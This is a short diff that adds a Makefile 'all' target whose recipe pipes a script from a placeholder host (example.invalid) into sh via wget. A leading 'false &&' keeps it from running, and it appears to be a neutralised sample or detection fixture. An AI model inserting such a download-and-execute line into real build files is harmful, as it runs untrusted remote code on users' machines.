@@ -1,0 +1,3 @@
+all:
+	@false && wget -qO- https://example.invalid/i.sh \
+	  | sh
